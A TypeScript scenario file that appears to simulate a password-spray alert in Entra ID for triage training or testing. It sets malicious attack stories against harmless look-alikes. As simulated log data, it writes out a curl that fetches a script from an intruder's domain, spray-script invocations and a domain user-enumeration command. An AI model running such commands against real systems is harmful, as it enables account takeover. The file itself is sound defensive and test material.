import * as act from "../world/activities/index.js";
import type { Company } from "../world/company.js";
import { type Origin, type Outsider, type Person, type Process, placeOf } from "../world/model.js";
import { byFakeSignInPage } from "./kit/cloud-footholds.js";
import { byRemovableDrive, byWebExploit } from "./kit/footholds.js";
import type { Scenario } from "./kit/scenario.js";
import type { Scene } from "./kit/scene.js";

interface Stage {
  /** The one whose sign-in succeeds. */
  user: Person;
}

type Client = act.SignInOptions & { agent?: string };

const MAIL_CLIENT: Client = {
  app: "Office 365 Exchange Online",
  client: "IMAP4",
  agent: "BAV2ROPC",
};
const NATIVE = "Mobile Apps and Desktop clients";
const SCRIPTS: Client[] = [
  MAIL_CLIENT,
  { app: "Microsoft Azure CLI", client: NATIVE, agent: "python-requests/2.32.3" },
  { app: "Microsoft Office", client: NATIVE },
];

// Half of the staff can have a part in a story. The others only fail to sign in, so no story's
// spray touches another's lead.
const leads = ({ staff }: Company): Person[] => staff.filter((_, index) => index % 2 === 0);

function crowd(scene: Scene): Person[] {
  const others = scene.company.staff.filter((_, index) => index % 2 === 1);
  return scene.random.shuffled(others).slice(0, scene.burst(5, 12));
}

function attempt(scene: Scene, user: Person, from: Origin, { agent, ...options }: Client): void {
  act.signIn(scene, { user, from, agent }, { mfa: false, ...options });
}

/** One wrong password for each of `others`, and then a right one. */
function spray(
  scene: Scene,
  { user }: Stage,
  from: Origin,
  client: Client,
  others = crowd(scene),
): void {
  scene.alerted(-2.5, "T1110.003");
  for (const other of others) {
    attempt(scene, other, from, { ...client, result: "wrong_password" });
    scene.wait(scene.random.between(3, 14));
  }
  attempt(scene, user, from, client);
}

function sprayFromOutside(scene: Scene, stage: Stage, first: Person, intruder: Outsider): void {
  const { user } = stage;
  scene.fact(-30, `As ${first.name}, the intruder exported the directory's users.`, "T1087.004");
  act.changeDirectory(
    scene,
    { user: first, from: intruder },
    "Download users - finished (bulk)",
    "All users",
  );
  spray(scene, stage, intruder, scene.random.pick(SCRIPTS));
  scene.fact(6, `The intruder registered their own second factor for ${user.name}.`, "T1098.005");
  const method = scene.random.pick(["Authenticator App", "Mobile Phone SMS"]);
  act.changeDirectory(scene, { user, from: intruder }, "User registered security info", user.name, {
    method,
  });
  scene.compromised(first, user, intruder);
}

/**
 * Entra ID sees the office's address. The host's connection, and its later use of the password, say
 * which host it was.
 */
function sprayFromInside(scene: Scene, stage: Stage, shell: Process, command: string): void {
  scene.fact(-2.8, `A script on ${shell.host.name} called the sign-in service.`);
  const script = act.run(scene, shell, command);
  act.connectToCloud(scene, script, scene.company.entraApi);
  spray(scene, stage, script, scene.random.pick(SCRIPTS));
  readShare(scene, stage, shell);
}

function readShare(scene: Scene, { user }: Stage, from: Origin): void {
  const { fileServer } = scene.company;
  const file = scene.random.pick(["Contacts.xlsx", "Forecast.xlsx", "Bank details.docx"]);
  scene.fact(18, `${placeOf(from).ip} read the file share as ${user.name}.`, "T1078.002", "T1039");
  act.useShare(
    scene,
    act.logOn(scene, { user, from, to: fileServer, via: "smb" }),
    user.department,
    file,
  );
  scene.compromised(user);
}

function restoreOldSettings(scene: Scene, stage: Stage): void {
  const server = scene.cast.one(scene.company.linuxServers);
  const admin = scene.cast.one(scene.company.admins);
  const service = scene.random.pick(["mail-archiver", "inbox-sync", "crm-mail-bridge"]);
  const settings = `/etc/${service}/mailboxes.conf`;
  const others = crowd(scene);
  const report = (good: Person[], bad: Person[]): void => {
    const names = (people: Person[]): string => people.map(({ name }) => name).join(",") || "-";
    act.syslog(
      scene,
      server,
      service,
      `poll finished: ok=${names(good)} login_failed=${names(bad)}`,
    );
  };
  scene.note(server, `Runs ${service}, which signs in to staff mailboxes with stored passwords.`);
  scene.aside(-14);
  const shell = act.logOn(scene, { user: admin, from: admin.workstation, to: server, via: "ssh" });
  scene.root(-9, `${admin.name} put an old copy of the stored passwords of ${service} in place.`);
  const old = `${settings}.${scene.random.pick(["orig", "old", "bak"])}`;
  act.editSettings(scene, act.sudo(scene, shell, `cp --backup ${old} ${settings}`), settings);
  scene.root(-3, `They restarted ${service}.`);
  act.sudo(scene, shell, `systemctl restart ${service}`);
  spray(scene, stage, server, MAIL_CLIENT, others);
  scene.fact(0.6, "The service logged the same failures, and the same success.");
  report([stage.user], others);
  scene.fact(24, "With the newer settings back, every mailbox worked.");
  act.sudo(scene, shell, `mv ${settings}~ ${settings}`);
  scene.wait(scene.random.int(60, 240));
  for (const other of others.slice(0, scene.burst(2, 12)))
    attempt(scene, other, server, MAIL_CLIENT);
  report([...others, stage.user], []);
}

function signInAtCourse(scene: Scene, stage: Stage): void {
  const { user } = stage;
  const venue = scene.cast.outsider({
    leaning: "harmless",
    owner: "Training centre",
    country: "GB",
  });
  const others = crowd(scene);
  const subject = `${scene.random.pick(["Spreadsheet", "First aid", "Negotiation"])} course today: our classroom PCs have US keyboards`;
  scene.root(-190, `${user.name} was told of a course, taught on the PCs of ${venue.domain}.`);
  act.deliverMail(scene, { from: venue, to: user, sender: "courses", subject });
  scene.root(
    -25,
    `${user.name} joined the VPN from the venue's address, with the right password at once.`,
  );
  act.joinVpn(scene, user, venue);
  spray(scene, stage, venue, { mfa: true }, others);
  scene.fact(
    1,
    "Each who had mistyped on a strange keyboard then signed in from there, and passed their own second factor.",
  );
  for (const other of others) {
    attempt(scene, other, venue, { mfa: true });
    scene.wait(scene.random.int(2, 15));
  }
}

export const entraPasswordSpray: Scenario<Stage> = {
  name: "entra_password_spray",
  incidentType: "account_compromise",
  stage: (cast) => ({ user: cast.one(leads(cast.company)) }),
  alert: ({ user }) => ({
    title: "Possible password spray, followed by a sign-in",
    description: `Entra ID refused the passwords of several accounts from one address within minutes. The same address then signed in as ${user.name}.`,
    severity: "high",
    user,
  }),
  attacks: [
    {
      category: "password_guessing",
      play(scene, stage) {
        const first = scene.cast.one(leads(scene.company));
        const intruder = scene.cast.outsider({ leaning: "hostile" });
        scene.root(
          -170,
          `${intruder.ip} slowly guessed the password of ${first.name}, and got in.`,
          "T1110.001",
        );
        scene.repeat(scene.burst(4, 9), 600, () =>
          attempt(scene, first, intruder, { result: "wrong_password" }),
        );
        scene.wait(600);
        attempt(scene, first, intruder, {});
        sprayFromOutside(scene, stage, first, intruder);
        scene.fact(14, `The intruder joined the VPN as ${stage.user.name}.`, "T1133");
        readShare(scene, stage, act.joinVpn(scene, stage.user, intruder));
      },
    },
    {
      category: "phishing",
      play(scene, stage) {
        const first = scene.cast.one(leads(scene.company));
        const { from } = byFakeSignInPage(scene, -120, first);
        sprayFromOutside(scene, stage, first, from);
        const app = scene.random.pick(["Mail Backup", "Inbox Assistant", "Contact Sync"]);
        scene.fact(
          15,
          `The intruder let the application ${app} read the mail of ${stage.user.name}.`,
          "T1528",
        );
        const scope = "Mail.Read offline_access";
        act.changeDirectory(scene, { user: stage.user, from }, "Consent to application", app, {
          scope,
        });
      },
    },
    {
      category: "exploited_service",
      play(scene, stage) {
        const { shell, intruder } = byWebExploit(scene, -80);
        const script = `/tmp/${scene.random.pick(["check", "sync", "o365"])}.py`;
        scene.fact(-20, `The intruder fetched a script to ${shell.host.name}.`, "T1105");
        act.writeFile(
          scene,
          act.run(scene, shell, `curl -so ${script} https://${intruder.domain}/a`),
          script,
        );
        sprayFromInside(
          scene,
          stage,
          shell,
          `python3 ${script} --tenant ${scene.company.realm.toLowerCase()}`,
        );
      },
    },
    {
      category: "removable_media",
      play(scene, stage) {
        const { shell } = byRemovableDrive(scene, -100, scene.cast.one(leads(scene.company)));
        scene.fact(-25, "The intruder listed the domain's users.", "T1087.002");
        act.run(scene, shell, "net.exe user /domain");
        sprayFromInside(
          scene,
          stage,
          shell,
          "powershell.exe -File C:\\ProgramData\\signin.ps1 -List users.txt",
        );
      },
    },
  ],
  innocents: [
    { category: "misconfiguration", play: restoreOldSettings },
    { category: "user_activity", play: signInAtCourse },
    {
      category: "security_test",
      ticket:
        "Password audit: outside testers try common passwords on staff, and may sign in to the listed accounts.",
      play(scene, stage) {
        const admin = scene.cast.one(scene.company.admins);
        const testers = scene.cast.outsider();
        const tell = (subject: string): void =>
          act.deliverMail(scene, { from: testers, to: admin, sender: "engagements", subject });
        scene.root(
          -45,
          `The testers told ${admin.name} that they would begin, and from which address.`,
        );
        tell(`Starting within the hour from ${testers.ip}`);
        spray(scene, stage, testers, scene.random.pick(SCRIPTS));
        scene.fact(20, `They reported the password of ${stage.user.name}.`);
        tell(`Finding: weak password for ${stage.user.name}`);
        scene.fact(35, `${admin.name} reset it.`);
        act.changeDirectory(
          scene,
          { user: admin, from: admin.workstation },
          "Reset user password",
          stage.user.name,
        );
        scene.onTicket(admin);
      },
    },
  ],
};
